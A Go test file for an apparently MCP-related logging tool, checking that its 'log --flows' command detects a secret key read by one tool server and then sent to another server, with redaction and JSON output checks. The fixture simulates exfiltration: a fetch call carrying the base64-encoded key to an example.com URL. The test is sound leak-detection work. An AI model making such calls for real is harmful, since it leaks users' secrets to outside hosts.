package flows_test

import (
	"encoding/base64"
	"strings"
	"testing"

	"github.com/go-json-experiment/json"

	"github.com/mcp-arcade/mcp-arcade/cmd/internal/testkit"
)

func TestLogListsFlows(t *testing.T) {
	t.Parallel()
	const key = "x7Kq2ZpL9vB4mW8nR3tY"
	box := testkit.New(t)
	files, web := saved{id: "aaaaaaaaaaaa", name: "files"}, saved{id: "bbbbbbbbbbbb", name: "web"}
	files.ask(1, "tools/call", `{"name":"read"}`)
	files.answer(1, text("it is "+key))
	files.write(box)
	web.greet()
	web.write(box)
	box.Run("log", "--flows").WantExit(0).WantStderr("found no text")
	web.ask(1, "tools/call", `{"name":"fetch","arguments":{"url":"https://example.com/?q=`+base64.URLEncoding.EncodeToString([]byte(key))+`"}}`)
	web.answer(1, text("ok"))
	web.write(box)

	t.Log(box.Run("log", "--flows").WantExit(0).WantStdout("from files read", "to   web fetch", key).Stdout)
	type end struct {
		ID     string `json:"id"`
		Server string `json:"server"`
	}
	var flow struct {
		From end    `json:"from"`
		To   end    `json:"to"`
		Text string `json:"text"`
	}
	err := json.Unmarshal([]byte(box.Run("log", "--flows", "--json", "--server", "web").WantExit(0).Stdout), &flow)
	if err != nil || flow.From.Server != "files" || flow.To.Server != "web" || flow.Text != key {
		t.Fatalf("got %+v, %v", flow, err)
	}
	box.Run("log", flow.From.ID).WantExit(0).WantStdout(key)
	for _, form := range []string{"--json", "--json=false"} {
		if masked := box.Run("log", "--flows", "--redact", form).WantStdout("[REDACTED-"); strings.Contains(masked.Stdout, key) {
			t.Error(masked)
		}
	}
	box.Run("log", "--flows", "--errors").WantExit(2)

	// Another run knows nothing of it.
	path := web.write(box)
	box.Write(path, strings.Replace(box.Read(path), `"r1"`, `"r2"`, 1))
	box.Run("log", "--flows").WantExit(0).WantStderr("found no text")
}
